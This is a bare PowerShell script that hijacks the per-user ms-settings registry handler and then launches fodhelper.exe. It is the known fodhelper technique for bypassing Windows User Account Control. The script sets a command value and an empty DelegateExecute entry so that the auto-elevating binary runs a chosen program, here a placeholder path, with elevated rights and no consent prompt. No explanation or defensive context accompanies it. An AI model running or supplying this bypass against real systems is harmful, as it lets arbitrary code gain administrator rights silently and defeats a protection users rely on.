$p = 'HKCU:\Software\Classes\ms-settings\shell\open\command'
ni $p -Force -Value C:\nowhere\demo.exe
New-ItemProperty $p -Name DelegateExecute -Value ''
saps fodhelper.exe
